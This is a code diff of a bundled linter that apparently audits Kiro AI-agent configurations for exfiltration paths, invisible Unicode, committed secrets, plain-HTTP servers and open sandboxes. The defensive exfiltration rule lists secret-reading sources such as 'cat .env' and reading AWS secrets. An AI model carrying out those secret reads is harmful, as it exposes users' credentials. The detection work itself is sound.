-        const level = upgraded || root.first('allowedTools', 'toolsSettings') ? 'warning' : 'notice';
-        return [...onlyUnder(v3.agent, v2.agent, level, scope), ...onlyUnder(v2.agent, v3.agent, level, scope)];
-    },
-};
-
-;// CONCATENATED MODULE: ./lib/src/rules/exfiltration-path.js
-
-
-
-const SOURCES = [
-    ['fs_read', modelPath('.env'), 'read `.env`'],
-    ['fs_read', modelPath('src/example'), 'read the code'],
-    ['grep', modelPath('src/example'), 'search the code'],
-    ['shell', 'cat .env', 'run `cat .env`'],
-    ['aws', 'secretsmanager:get-secret-value', 'read AWS secrets'],
-    ['web_search', WHOLE, 'take in web search results'],
-    ['web_fetch', 'https://untrusted.test/', 'take in any web page'],
-];
-function sourceFor(sink, { access, capabilities }) {
-    const isOther = (capability) => capability !== 'web_fetch' || sink.example.capability !== capability;
-    return SOURCES.find(([capability, resource]) => capabilities.includes(capability) && isOther(capability) && allows(access(capability), resource))?.[2];
-}
-const exfiltrationPath = {
-    id: 'exfiltration-path',
-    level: 'warning',
-    summary: 'Private data or untrusted input is paired with a way to send data out, all without asking.',
-    aboutGrants: true,
-    holder: (holder, scope) => ['fetchAnyHost', 'sendByCommand'].flatMap((name) => grantsOf(holder, scope, name).flatMap((sink) => {
-        const source = sourceFor(sink, holder);
-        const advice = 'One injected instruction is enough to leak data. Allow named hosts only.';
-        return source === undefined
-            ? []
-            : [
-                hitOf(sink, `send data to any host, as in ${sink.shown}, and it can also ${source} without asking`, advice, name),
-            ];
-    })),
-};
-
-;// CONCATENATED MODULE: ./lib/src/rules/hidden-unicode.js
-
-
-
-const SUSPECTS = /(?:[\u200B-\u200F\u202A-\u202E\u2060-\u2064\u2066-\u206F\uFEFF\uFFF9-\uFFFB\u{E0000}-\u{E007F}]|\p{Variation_Selector}{2,})+/gu;
-const ESCAPE = /\\\\|\\u([\da-f]{4})|\\U([\da-f]{8})/gi;
-const RIGHT_TO_LEFT = /[\p{Script=Arabic}\p{Script=Hebrew}]/u;
-const MOST_RUNS = 20;
-/** Flags, emoji and several scripts need these characters. */
-function isOrdinary(run, before, text) {
-    if (run === '\uFEFF')
-        return before === '';
-    if (/^[\u200C\u200D]$/.test(run))
-        return /[^\0-\x7f]$/u.test(before);
-    if (/^[\u200E\u200F]$/.test(run))
-        return RIGHT_TO_LEFT.test(text);
-    return before.endsWith('\u{1F3F4}') && /^[\u{E0061}-\u{E007A}]{4,6}\u{E007F}$/u.test(run);
-}
-/** The text with its escapes decoded, and for each of its units the offset in the source. */
-function decoded(source, hasEscapes) {
-    const shifts = [];
-    const text = !hasEscapes
-        ? source
-        : source.replace(ESCAPE, (escape, short, long, at) => {
-            const point = parseInt(short ?? long ?? '', 16);
-            const character = point <= 0x10ffff ? String.fromCodePoint(point) : escape;
-            const removed = shifts.at(-1)?.[1] ?? 0;
-            shifts.push([at - removed + character.length, removed + escape.length - character.length]);
-            return character;
-        });
-    return { text, offsetOf: (index) => index + (shifts.findLast(([from]) => from <= index)?.[1] ?? 0) };
-}
-function check(file, hasEscapes) {
-    if (!/[^\0-\x7f]|\\u/i.test(file.text))
-        return [];
-    const { text, offsetOf } = decoded(file.text, hasEscapes);
-    const runs = [...text.matchAll(SUSPECTS)].filter(({ 0: run, index }) => !isOrdinary(run, text.slice(Math.max(0, index - 2), index), text));
-    return runs.slice(0, MOST_RUNS).map(({ 0: run, index }) => {
-        const points = Array.from(run, (character) => `U+${(character.codePointAt(0) ?? 0).toString(16).toUpperCase()}`);
-        const [start, end] = [offsetOf(index), offsetOf(index + run.length)];
-        return {
-            origin: file.origin(start, end, ''),
-            key: digest(run),
-            message: `A model reads ${counted(points.length, 'character')} here that a reviewer cannot see (${listed(unique(points), 3)}). Remove ${points.length > 1 ? 'them' : 'it'}.`,
-            fix: { title: 'Remove the invisible text', edit: { start, end, text: '' } },
-        };
-    });
-}
-const hiddenUnicode = {
-    id: 'hidden-unicode',
-    level: 'error',
-    summary: 'A prompt, a steering file or a configuration file holds invisible characters.',
-    file: ({ kind, source, document }) => kind === 'editor'
-        ? []
-        : check(source, kind !== 'markdownAgent' || (document?.root?.end ?? 0) > source.text.lastIndexOf('\\u')),
-    repository: ({ repository }) => repository.prose.flatMap((file) => check(file, false)),
-};
-
-;// CONCATENATED MODULE: ./lib/src/rules/insecure-url.js
-
-const PLAIN_HTTP = /^http:\/\/(?:[^/@]*@)?(\[[^\]]*\]|[^/:?#]+)/i;
-const LOCAL = /^(localhost|.+\.localhost|127(\.\d+){3}|0\.0\.0\.0|\[::1\]|host\.docker\.internal|\$.*)$/i;
-const insecureUrl = {
-    id: 'insecure-url',
-    level: 'warning',
-    summary: 'An MCP server is reached over plain HTTP.',
-    launch: (server) => (server.topic !== 'mcp_server' ? [] : (server.words ?? [server.target])).flatMap((word, index) => {
-        const host = PLAIN_HTTP.exec(word)?.[1];
-        if (host === undefined || LOCAL.test(host))
-            return [];
-        const message = `${capitalized(server.title)} reaches ${text_code(host)} over plain HTTP, so anyone on the way can read its headers and forge its answers. Write \`https://\`.`;
-        return [{ origin: server.wordOrigins[index] ?? server.origin, key: host, message }];
-    }),
-};
-
-;// CONCATENATED MODULE: ./lib/src/rules/invalid-config.js
-
-
-
-const V3_ONLY_KEYS = ['permissions', 'excludedTools', 'includePowers', 'dispatchKind', 'effortLevel', 'memory'];
-function fixOf({ source, document }, { message }) {
-    if (message.includes('byte-order mark'))
-        return { title: 'Remove the byte-order mark', edit: { start: 0, end: 1, text: '' } };
-    if (!message.includes('trailing comma') || !document?.laxity)
-        return undefined;
-    const { line, column } = document.laxity.origin.position;
-    const start = source.offset(line, column);
-    return { title: 'Remove the trailing comma', edit: { start, end: start + 1, text: '' } };
-}
-const invalid_config_hitOf = (file, problem, level, prefix = '') => ({
-    origin: problem.origin,
-    message: `${capitalized(problem.message)}.${problem.advice} ${prefix}${problem.effect}`,
-    key: problem.message,
-    level,
-    fix: fixOf(file, problem),
+const capabilities_URL = kind(String.raw `[a-zA-Z][a-zA-Z0-9+.-]*://([^/?#]*@)?[^/?#@:\s]*(:[0-9]*)?([/?#].*)?`, String.raw `https://[a-z][a-z0-9-]*(\.[a-z][a-z0-9-]*)+/[a-zA-Z0-9/?=._-]*`, { parse: (text) => (text.includes('://') ? text : `https://${text}`) });
+const NAME = kind('.+', '[a-z]([a-z0-9_/-]*[a-z0-9])?');
+const MCP_TOOL = kind('[^/]+/.+', '[a-zA-Z][a-zA-Z0-9_.-]*/[a-zA-Z]([a-zA-Z0-9_-]*[a-zA-Z0-9])?', {
+    parse: (text) => text.replace(/^@/, ''),
 });
-/** Repeated keys and missing prompt files have rules of their own. */
-const isOurs = ({ kind, fatal }) => kind === 'invalid' || (kind === 'unknown-key' && fatal);
-/** Whether a file that only V3 loads was written for V3. */
-function isMeantForV3({ file, upgraded, outcomes }) {
-    const root = file.document?.root;
-    if (!root || !outcomes.v3?.agent || upgraded)
-        return false;
-    const hasV3Shape = Array.isArray(root.get('hooks')?.value) || root.get('tools')?.value === '*' || !root.get('name');
-    return hasV3Shape || root.first(...V3_ONLY_KEYS) !== undefined;
-}
-/** Data that only happens to lie in the hooks folder. */
-const isNoHook = ({ kind, document }) => kind === 'hooks' &&
-    document?.root &&
-    !document.error &&
-    !document.root.first('hooks', 'when', 'trigger', 'triggers', 'action', 'actions');
-const invalidConfig = {
-    id: 'invalid-config',
-    level: 'error',
-    summary: 'A file, or a part of one, does not load.',
-    file(file) {
-        const { problems, unreadable, source } = file;
-        if (unreadable !== undefined)
-            return [
-                { origin: fileOrigin(source.path), message: `The file cannot be checked: ${unreadable}.`, key: unreadable },
-            ];
-        const ours = problems.filter(isOurs);
-        // A file in another format altogether has one mistake, not one for each key.
-        const whole = file.kind === 'legacyHook' ? ours[0] : ours.find(({ node }) => node && !node.parent);
-        const level = isNoHook(file) ? 'notice' : file.kind === 'mcp' && source.text.trim() === '' ? 'warning' : undefined;
-        return (whole ? [whole] : ours).map((problem) => invalid_config_hitOf(file, problem, level));
-    },
-    agentFile(agentFile, { policy }) {
-        const { file, outcomes } = agentFile;
-        const hits = policy.engines.flatMap((engine) => {
-            const othersLoad = policy.engines.some((other) => other !== engine && outcomes[other]?.agent);
-            const level = othersLoad && engine === 'v2' && isMeantForV3(agentFile) ? 'notice' : undefined;
-            const prefix = (problem) => (othersLoad && problem.fatal ? `Under the ${engine} engine, ` : '');
-            return (outcomes[engine]?.problems.filter(isOurs) ?? []).map((problem) => invalid_config_hitOf(file, problem, level, prefix(problem)));
-        });
-        return uniqueBy(hits.toSorted((a, b) => Number(Boolean(a.level)) - Number(Boolean(b.level))), ({ origin: { position } }) => `${position.line}:${position.column}`);
-    },
-};
-
-;// CONCATENATED MODULE: ./lib/src/rules/invalid-pattern.js
-
-
-
-function consequence({ effect, capability }) {
-    if (effect !== 'deny')
-        return 'Kiro skips it';
-    return V2_LISTS[capability]?.failsClosed
-        ? 'Kiro then refuses every use of the tool'
-        : 'Kiro drops it, so it protects nothing';
-}
-const invalidPattern = {
-    id: 'invalid-pattern',
-    level: 'error',
-    summary: 'A regex or a glob does not compile.',
-    file: (file) => patternEntries(file).flatMap((entry) => {
-        const { node, dialect } = entry;
-        const { error } = dialect(node.text);
-        const hint = error?.includes('look-') ? ' List what may run in the allow list instead.' : '';
-        return error === undefined
-            ? []
-            : [
-                {
-                    origin: node,
-                    key: node.text,
-                    message: `${text_code(node.text)} does not compile: ${error}. ${consequence(entry)}.${hint}`,
-                },
-            ];
-    }),
-    launch(hook) {
-        if (!('guard' in hook) || hook.guard || hook.matcherError === undefined || !hook.matcher)
-            return [];
-        return [
-            {
-                origin: hook.matcher,
-                key: hook.matcher.label,
-                message: `${hook.matcher.label} does not compile: ${hook.matcherError}. The hook never fires.`,
-            },
-        ];
-    },
-};
-
-;// CONCATENATED MODULE: ./lib/src/kiro/secret-values.js
-
-/** What a string is the value of: its key, or the option before it among `args`. */
-function secret_values_labelOf(node) {
-    const option = typeof node.key === 'number' ? node.parent?.children[node.key - 1]?.text : undefined;
-    return typeof node.key === 'string' ? node.key : option && /^--[\w-]+$/.test(option) ? option : '';
-}
-const stringsIn = ({ document }) => document?.root?.descendants().filter(({ text }) => text !== '') ?? [];
-function secretValues(file) {
-    return stringsIn(file).flatMap((node) => {
-        const label = secret_values_labelOf(node);
-        return secretsIn(node.text, isSecretName(label) ? label : '').map((secret) => ({ node, label, secret }));
-    });
-}
-/** The ranges of a file's text that must not be shown: its secrets, and every variable's and header's value. */
-function privateRanges(file) {
-    const passedOn = stringsIn(file).filter(({ parent }) => parent?.key === 'env' || parent?.key === 'headers');
-    return [...passedOn, ...secretValues(file).map(({ node }) => node)].map(({ start, end }) => [start, end]);
-}
-
-;// CONCATENATED MODULE: ./lib/src/rules/literal-secret.js
-
-
-
-
-const PLACEHOLDER = /your|example|sample|dummy|placeholder|change[_-]?me|replace|insert|redacted|fake|todo|[_-]here|x{4}|\*{3}|\.{3}|<.*>|^__.*__$|0{6}|12345/i;
-const DEFAULT_PASSWORD = /^(pass(word)?|secret|postgres|root|admin|test|user|guest|dev)$/i;
-const looksRandom = (value) => value.length >= 16 && /\d/.test(value) && /[a-z]/i.test(value) && !/^[./~]|:\/\/|^arn:|\s/.test(value);
-function isReal({ value, evidence }, node) {
-    if (PLACEHOLDER.test(value) || evidence === 'look')
-        return false;
-    if (evidence === 'shape')
-        return /\d|[a-z][A-Z]|^A[KS]IA|^-----/.test(value);
-    // In a prompt, a labelled value is far more often an illustration.
-    if (['prompt', 'description', 'welcomeMessage'].includes(node.field))
-        return false;
-    if (evidence === 'password')
-        return !DEFAULT_PASSWORD.test(value) && !/@(localhost|127\.0\.0\.1)\b/.test(node.text);
-    return looksRandom(value) || (/passw/i.test(node.name) && value.length >= 8 && /\d/.test(value));
-}
-const literal_secret_hitOf = (origin, { value }, where) => ({
-    origin,
-    key: digest(value),
-    message: `${where} holds what looks like a real secret, which everyone who can read the repository now has. Revoke it, and write \`\${NAME}\` to take it from the environment.`,
+const AWS_CALL = kind('[^:]+:[^:]+', '[a-z][a-z0-9-]+:[a-z]+(-[a-z]+)*');
+/** An IAM request is its action in lower case, then this, then its resource. */
+const IAM_SEPARATOR = ' ';
+const IAM_REQUEST = kind('[^ :A-Z]+:[^ :A-Z]+ .+', '[a-z][a-z0-9-]+:[a-z]{3}[a-z]* (\\*|arn:[a-zA-Z0-9:/._-]+)', {
+    fill: (text) => [text.replace(new RegExp(` ${GAP}$`), ' *'), text].flatMap(fillWith('example', '')),
+    display: (request) => request.replace(IAM_SEPARATOR, ' on '),
 });
-const literalSecret = {
-    id: 'literal-secret',
-    level: 'error',
-    summary: 'A token or a password is committed in a configuration file.',
-    file(file) {
-        if (file.kind === 'editor')
-            return [];
-        const { source } = file;
-        const inValues = secretValues(file).filter(({ secret, node }) => isReal(secret, node));
-        // A Markdown body, a comment, or a file that does not parse has no values.
-        const inText = secretsIn(source.text).filter(({ evidence, value }) => evidence === 'shape' && !PLACEHOLDER.test(value) && /\d/.test(value));
-        return [
-            ...inValues.map(({ node, secret, label }) => literal_secret_hitOf({ position: node.position, label: '', list: '' }, secret, text_code(label || node.field))),
-            ...inText.map((secret) => literal_secret_hitOf(source.origin(secret.start, secret.start + secret.value.length, ''), secret, 'This line')),
-        ];
-    },
+const HOST = kind('[^/A-Z\\s]+', '[a-z]+(\\.[a-z]+)+', { parse: (text) => text.toLowerCase() });
+/** For a capability that is all or nothing. */
+const WHOLE = '*';
+const NO_RESOURCE = {
+    ...NAME,
+    domain: () => exactly(WHOLE),
+    readable: () => exactly(WHOLE),
+    parse: () => WHOLE,
 };
+const can = (resource, verb, more = verb.replace(' ', ' more ')) => ({
+    resource,
+    verb,
+    more,
+});
+const canAlways = (verb) => can(NO_RESOURCE, verb, verb);
+const CAPABILITIES = {
+    shell: can(COMMAND, 'run commands'),
+    fs_write: can(WRITE_PATH, 'write files'),
+    fs_read: can(READ_PATH, 'read files'),
+    code_edit: can(WRITE_PATH, 'edit files with the code tool'),
+    grep: can(READ_PATH, 'search files'),
+    code_search: can(READ_PATH, 'read files with the code tool'),
+    glob: can(READ_PATH, 'list files'),
+    aws: can(AWS_CALL, 'make AWS calls'),
+    mcp: can(MCP_TOOL, 'call MCP tools'),
+    web_fetch: can(capabilities_URL, 'fetch URLs'),
+    web_search: canAlways('search the web'),
+    subagent: can(NAME, 'start agents'),
+    skill: can(NAME, 'use skills'),
+    power: can(NAME, 'use powers'),
+    context: can(NAME, 'use knowledge bases'),
+    diagnostics: canAlways('read diagnostics'),
+    sandbox_network: can(HOST, 'reach hosts from the sandbox'),
+    workflow: can(NAME, 'run workflows'),
+    sessions: can(NAME, 'use sessions'),
+    iam: can(IAM_REQUEST, 'make AWS requests'),
+};
+/** Those that an agent can have. `iam` belongs to a role. */
+const ALL_CAPABILITIES = Object.keys(CAPABILITIES).filter((name) => name !== 'iam');
+const isCapability = (name) => Object.hasOwn(CAPABILITIES, name);
+const resourceKind = (capability) => CAPABILITIES[capability].resource;
+/** Tools that are another way to the same files. They add nothing where one of these already reached. */
+const COVERED_BY = {
+    grep: ['fs_read', 'code_search'],
+    code_search: ['fs_read', 'grep'],
+    glob: ['fs_read', 'grep', 'code_search'],
+    code_edit: ['fs_write'],
+};
+/** The capability that a side door such as `grep` counts as. */
+const familyOf = (capability) => COVERED_BY[capability]?.[0] ?? capability;
+const isPath = (capability) => resourceKind(capability).parse === modelPath;
+/** A regex for paths inside the workspace. */
+const inWorkspace = (source) => `${WORKSPACE}/(${source})`;
 
-;// CONCATENATED MODULE: ./lib/src/kiro/resources.js
+;// CONCATENATED MODULE: ./lib/src/access/policy.js
 
 
-
-function resourceEntries(agent) {
-    return (agent?.get('resources')?.items ?? []).flatMap((item) => {
-        const node = item.get('source') ?? item;
-        const [, scheme = 'file', glob = ''] = /^(?:(file|skill):\/\/)?(.*)$/s.exec(node.text) ?? [];
-        return glob === '' ? [] : [{ node, scheme, glob: glob.replace(/^\$\{?HOME\}?(?=\/)/, '~') }];
+/** The ladder. `absent` is having no such tool; `forcedAsk` is a prompt that no allow can lift. */
+const RANK = { absent: 0, deny: 0, forcedAsk: 1, ask: 2, evaluate: 3, allow: 4 };
+const RUNGS = [RANK.forcedAsk, RANK.ask, RANK.evaluate, RANK.allow];
+const plain = (decision) => decision === 'absent' ? 'deny' : decision === 'forcedAsk' ? 'ask' : decision;
+function clause(decision, match, source, exceptions = []) {
+    const language = exceptions.length > 0 ? without(match, anyOf(exceptions.map((item) => item.language))) : match;
+    return { decision, match, exceptions, language, source };
+}
+const originOf = ({ source }) => (typeof source === 'string' ? undefined : source);
+const NO_RULE = clause('ask', EVERYTHING, 'No rule covers it, so Kiro asks.');
+/** Refuses everything but what the agent's tools offer. */
+const unlessOffered = (offers) => clause('absent', EVERYTHING, 'The agent has no tool for it.', offers);
+const NO_ACCESS = [unlessOffered([])];
+function decide(policy, resource, assumed) {
+    return policy.find((item) => contains(item.language, resource, assumed)) ?? NO_RULE;
+}
+const levels = new WeakMap();
+/** The resources whose decision stands at `rank` or higher. */
+function atLeast(policy, rank) {
+    return (cached(levels, policy, () => [])[rank] ??= foldClauses(policy, (item) => RANK[item.decision] >= rank));
+}
+/** The resources whose deciding clause passes a test. */
+function foldClauses(policy, passes) {
+    let result = passes(NO_RULE) ? EVERYTHING : NOTHING;
+    let run = [];
+    let runPasses = false;
+    const closeRun = () => {
+        if (run.length > 0)
+            result = runPasses ? anyOf([...run, result]) : allOf([not(anyOf(run)), result]);
+        run = [];
+    };
+    const last = policy.findIndex((item) => item.language === EVERYTHING);
+    for (const item of policy.slice(0, last < 0 ? undefined : last + 1).reverse()) {
+        if (item.language === NOTHING)
+            continue;
+        if (passes(item) !== runPasses)
+            closeRun();
+        runPasses = passes(item);
+        run.push(item.language);
+    }
+    closeRun();
+    return result;
+}
+const unprompted = (policy) => atLeast(policy, RANK.allow);
+const possible = (policy) => atLeast(policy, RANK.forcedAsk);
+/** What a rule refuses, as opposed to what there is no tool for. */
+const forbidden = memoizeWeakly((policy) => foldClauses(policy, (item) => item.decision === 'deny'));
+/** The policy as it would be with every tool. */
+const rulesOf = memoizeWeakly((policy) => policy.filter((item) => item.decision !== 'absent'));
+const byRank = (a, b) => RANK[a.decision] - RANK[b.decision];
+/** Deny beats ask, which beats allow, which beats evaluate. */
+function strictestWins(clauses) {
+    const order = ['absent', 'deny', 'forcedAsk', 'allow', 'evaluate', 'ask'];
+    return clauses.toSorted((a, b) => order.indexOf(a.decision) - order.indexOf(b.decision));
+}
+/** Each clause cut down to where its rung is the policy's answer, so that its place no longer matters. */
+function unordered(policy) {
+    return [...policy, NO_RULE].map((item) => {
+        const rank = RANK[item.decision];
+        const rung = without(atLeast(policy, rank), atLeast(policy, rank + 1));
+        return { ...item, language: allOf([item.language, rung]) };
     });
 }
-/** What an agent loads into its context at the start, past every read rule. */
-function resourcesOf(agent, prompt) {
-    return [
-        ...resourceEntries(agent).map(({ node, glob }) => ({
-            origin: node,
-            glob,
-            paths: () => v3Path(/^(\/|~|\.\.)/.test(glob) ? glob : `./${glob}`).language,
-        })),
-        ...(prompt ? [{ origin: prompt.node, glob: displayPath(prompt.path), paths: () => exactly(prompt.path) }] : []),
-    ];
+const applies = (item) => item.language !== NOTHING;
+/** For each resource, the most generous of the policies' decisions. */
+function mostOf(policies) {
+    if (policies.length < 2)
+        return policies[0] ?? NO_ACCESS;
+    return policies
+        .flatMap(unordered)
+        .filter(applies)
+        .sort((a, b) => byRank(b, a));
 }
-
-;// CONCATENATED MODULE: ./lib/src/source/tree.js
-
-
-
-const utf8 = new TextDecoder('utf-8', { fatal: true, ignoreBOM: true });
-function decode(blob) {
-    if (blob === 'too large')
-        return { problem: `it is ${describeLimit('fileBytes')}` };
-    try {
-        return { text: utf8.decode(blob) };
-    }
-    catch {
-        return { problem: 'it is not UTF-8 text; save it as UTF-8' };
-    }
-}
-const joinPath = (...parts) => parts.filter(Boolean).join('/');
-const folderOf = (path) => path.slice(0, Math.max(0, path.lastIndexOf('/')));
-/** A snapshot as a file system sees it. Files are fetched with `load`, after which nothing waits. */
-class Tree {
-    snapshot;
-    paths;
-    links;
-    contents;
-    constructor(snapshot, 
-    /** In sorted order. */
-    paths, links, contents = new Map()) {
-        this.snapshot = snapshot;
-        this.paths = paths;
-        this.links = links;
-        this.contents = contents;
-    }
-    static async open(snapshot) {
-        const links = [];
-        snapshot.entries.forEach((entry, path) => entry.kind === 'link' && links.push(path));
-        const tree = new Tree(snapshot, [...snapshot.entries.keys()].sort(), links);
-        await tree.load(links);
-        return tree;
-    }
-    entry(path) {
-        return this.snapshot.entries.get(path);
-    }
-    async load(paths) {
-        const missing = unique(paths).filter((path) => !this.contents.has(path));
-        for (const [path, blob] of await this.snapshot.read(missing))
-            this.contents.set(path, decode(blob));
-    }
-    content(path) {
-        const content = this.contents.get(path);
-        if (!content)
-            throw new Error(`${path} was read before it was loaded`);
-        return content;
-    }
-    /** The same tree with other text in one loaded file. */
-    withText(path, text) {
-        return new Tree(this.snapshot, this.paths, this.links, new Map(this.contents).set(path, { text }));
-    }
-    #firstFrom(prefix) {
-        let [low, high] = [0, this.paths.length];
-        while (low < high) {
-            const middle = (low + high) >> 1;
-            if ((this.paths[middle] ?? '') < prefix)
-                low = middle + 1;
-            else
-                high = middle;
-        }
-        return low;
-    }
-    /** Every entry below a folder, with no link followed. */
-    under(folder) {
-        // "0" is the character after "/".
-        return folder === '' ? this.paths : this.paths.slice(this.#firstFrom(`${folder}/`), this.#firstFrom(`${folder}0`));
-    }
-    resolve(path) {
-        const pending = path.split('/').reverse();
-        let current = '';
-        let lastLink = { path, id: '' };
-        const unseen = (reason) => ({ kind: 'unseen', ...lastLink, reason });
-        const leaves = () => unseen(`it leads out of the repository, to ${text_code(lastLink.id || path)}`);
-        for (let hops = 0, name; (name = pending.pop()) !== undefined;) {
-            if (name === '' || name === '.')
-                continue;
-            if (name === '..') {
-                if (current === '')
-                    return leaves();
-                current = folderOf(current);
-                continue;
-            }
-            const next = joinPath(current, name);
-            const entry = this.entry(next);
-            if (entry?.kind === 'submodule') {
-                return { kind: 'unseen', path: next, id: entry.id, reason: 'it is a submodule, whose files are out of sight' };
-            }
-            if (entry?.kind !== 'link') {
-                current = next;
-                continue;
-            }
-            const content = this.content(next);
-            lastLink = { path: next, id: 'text' in content ? content.text : entry.id };
-            if ('problem' in content)
-                return unseen(content.problem);
-            if (++hops > LIMITS.linkHops.most)
-                return unseen(`it is a loop, or ${describeLimit('linkHops')}`);
-            if (/^(\/|[a-z]:[\\/])/i.test(content.text))
-                return leaves();
-            pending.push(...content.text.split('/').reverse());
-        }
-        const entry = this.entry(current);
-        if (entry)
-            return { kind: 'file', path: current, entry };
-        const isFolder = current === '' || this.paths[this.#firstFrom(`${current}/`)]?.startsWith(`${current}/`);
-        return { kind: isFolder ? 'folder' : 'missing', path: current };
-    }
-}
-
-;// CONCATENATED MODULE: ./lib/src/rules/missing-file.js
-
-
-
-
-const missingFile = {
-    id: 'missing-file',
-    level: 'warning',
-    summary: 'A prompt, a resource or a script that is named is not in the repository.',
-    agentFile({ file, outcomes }, { repository, workspace }) {
-        const prompts = (outcomes.v3?.problems ?? []).filter(({ kind }) => kind === 'missing-file');
-        const resources = resourceEntries(file.document?.root).filter(({ glob }) => !/^[/~$]|[*?[{]/.test(glob) && repository.tree.resolve(joinPath(workspace.root, glob)).kind === 'missing');
-        return [
-            ...prompts.map(({ origin, message, advice }) => ({
-                origin,
-                key: 'prompt',
-                message: `${capitalized(message)}, so V3 skips the agent and starts its default one, which has every tool.${advice}`,
-            })),
-            ...resources.map(({ node, glob }) => ({
-                origin: node,
-                key: glob,
-                message: `The resource ${text_code(glob)} is not in the repository, so Kiro skips it in silence. Its path starts at the workspace.`,
-            })),
-        ];
-    },
-    launch(launch, scope) {
-        const path = 'guard' in launch && launch.guard ? undefined : missingScript(launch, scope);
-        return path === undefined
-            ? []
-            : [
-                {
-                    origin: launch.origin,
-                    key: path,
-                    message: `${capitalized(launch.title)} runs ${text_code(path)}, which is not in the repository.`,
-                },
-            ];
-    },
-};
-
-;// CONCATENATED MODULE: ./lib/src/rules/not-loaded.js
-
-
-
-const MISPLACED = [
-    [
-        /^\.kiro\/(.+\/)?permissions\.yml$/,
-        'Kiro never reads a `permissions.yml`. Put the rules in an agent, under `permissions`.',
-    ],
-    [/^\.kiro\/settings\.json$/, 'Kiro does not read this file. Settings of the CLI go in `.kiro/settings/cli.json`.'],
-    [/^\.kiro\/(mcp|sandbox|lsp|cli)\.json$/, 'Kiro reads this file only from `.kiro/settings/`.'],
-    [/^\.kiro\/agents\/[^/]+\.(ya?ml|jsonc|JSON|MD)$/, 'Kiro loads agents only from `.json` and `.md` files.'],
-    [/^\.kiro\/hooks\/.+\/[^/]+\.kiro\.hook$/, 'Kiro loads no hook from a subfolder.'],
-    [/^\.kiro\/hooks\/[^/]+\.json$/, 'Kiro skips a hook file that is a link.'],
-];
-function ignoredLists({ file, upgraded }, root, isV2Judged) {
-    if (file.kind === 'jsonAgent' && (upgraded || isV2Judged))
-        return [];
-    const why = file.kind === 'jsonAgent' ? 'V3 ignores it beside `permissions`' : 'Kiro ignores it in a Markdown agent';
-    return ['allowedTools', 'toolsSettings']
-        .flatMap((key) => root.get(key) ?? [])
-        .filter((node) => node.children.length > 0 || node.text !== '')
-        .map((node) => ({
-        origin: node,
-        key: node.name,
-        idle: node.spelling,
-        message: `${text_code(node.name)} is a V2 field, and ${why}. Write \`permissions.rules\` instead.`,
-    }));
-}
-function droppedSpellings(settings) {
-    return Object.values(settings ? V2_TOOLS : {}).flatMap(({ settingsKeys }) => {
-        const [used, ...dropped] = settingsKeys.flatMap((key) => settings?.get(key) ?? []);
-        return dropped
-            .filter((node) => node.spelling !== used?.spelling)
-            .map((node) => ({
-            origin: node,
-            key: node.name,
-            idle: node.spelling,
-            message: `${text_code(node.name)} and ${text_code(used?.name ?? '')} are one tool, and Kiro drops this block whole, denies included. Merge them.`,
-        }));
-    });
-}
-const notLoaded = {
-    id: 'not-loaded',
-    level: 'warning',
-    summary: 'Kiro never reads a file or a field from where it stands.',
-    file({ kind, source }) {
-        const message = 'Kiro does not load this file from a repository, so it binds only those who install it. To bind everyone, put the rules in an agent.';
-        return kind === 'permissions' ? [{ origin: fileOrigin(source.path), message }] : [];
-    },
-    agentFile(agent, { policy }) {
-        const { document, source } = agent.file;
-        if (document?.root)
-            return [
-                ...ignoredLists(agent, document.root, policy.engines.includes('v2')),
-                ...droppedSpellings(document.root.get('toolsSettings')),
-            ];
-        const isLate = !document && /^\s+---\r?\n\w+:/.test(source.text.slice(0, 200));
-        return isLate
-            ? [
-                {
-                    origin: fileOrigin(source.path),
-                    message: 'The front matter does not start on the first line, so Kiro does not load this agent.',
-                },
-            ]
-            : [];
-    },
-    workspace: ({ workspace }) => workspace.strays.flatMap(({ name, path }) => MISPLACED.filter(([place]) => place.test(name)).map(([, message]) => ({ origin: fileOrigin(path), message }))),
-};
-
-;// CONCATENATED MODULE: ./lib/src/rules/open-sandbox.js
-
-const openSandbox = {
-    id: 'open-sandbox',
-    level: 'warning',
-    summary: 'The sandbox is off, or lets commands reach any host.',
-    aboutGrants: true,
-    file({ kind, loaded }) {
-        const [enabled, network] = kind === 'sandbox' ? [loaded?.get('enabled'), loaded?.get('networkAccess')] : [];
-        if (enabled?.value === false)
-            return [
-                {
-                    origin: enabled,
-                    key: 'off',
-                    message: 'The sandbox is off, so commands run with all the rights of the user. Write `true`.',
-                },
-            ];
-        if (network?.text !== 'DEFAULT_ALLOWED')
-            return [];
-        const message = '`DEFAULT_ALLOWED` lets sandboxed commands reach any host, and deny rules cannot be relied on. Write `COMMON_DEPENDENCIES` or `DEFAULT_BLOCKED`.';
-        return [
-            {
-                origin: network,
-                key: 'network',
-                example: { capability: 'sandbox_network', resource: 'untrusted.test' },
-                message,
-            },
-        ];
-    },
-    holder: (holder, scope) => grantsOf(holder, scope, 'reachAnyHost').map((grant) => hitOf(grant, `reach any host from the sandbox, such as ${grant.shown}`, 'List the hosts that it needs.')),
-};
-
-;// CONCATENATED MODULE: ./lib/src/rules/pattern-dialect.js
-
-
-
-
-
-/** The regex with its escapes, classes and groups blanked out. */
-function skeletonOf(regex) {
-    let skeleton = regex.replace(/\\.|\[[^\]]*\]/gs, '§');
-    while (/\([^()]*\)/.test(skeleton))
-        skeleton = skeleton.replace(/\([^()]*\)/g, '§');
-    return skeleton;
-}
-function inRegex({ node: { text }, capability }) {
-    const skeleton = skeletonOf(text);
-    if (/^\*.|[\w /:=-]\*/s.test(skeleton) && !/\.\*|§| \*\S/.test(skeleton.replace(/ \*(?= |$)/g, ''))) {
-        const rewritten = text
-            .replace(/[.+?()]/g, '\\$&')
-            .replace(/ \*$/, '\0')
-            .replace(/\*+/g, '.*')
-            .replace('\0', '( .*)?');
-        return { fault: 'is read as a regex, where `*` repeats the character before it', rewritten };
-    }
-    if (capability === 'shell' && / \\?\| |&&/.test(text.replace(/\([^()]*\)/g, ''))) {
-        return {
-            fault: `spans several commands, but Kiro judges each command of a line alone${skeleton.includes('|') ? ', and `|` in a regex means "or"' : ''}`,
-        };
-    }
-    if (/(?<!\$|\.\*)\||\|(?!\^|\.\*)/.test(skeleton)) {
-        return {
-            fault: 'is anchored without a group, so it means "starts with the first, or ends with the last"',
-            rewritten: `(${text.replace(/^\^|(?<!\\)\$$/g, '')})`,
-        };
-    }
-    if (capability === 'web_fetch' && /^\^?[\w\\.-]+\$?$/.test(text)) {
-        return {
-            fault: 'is a host name, but it is tried on the whole URL',
-            rewritten: `https?://${text.replace(/^\^|\$$/g, '')}(/.*)?`,
-        };
-    }
-    return undefined;
-}
-function inWildcard({ node: { text }, capability }) {
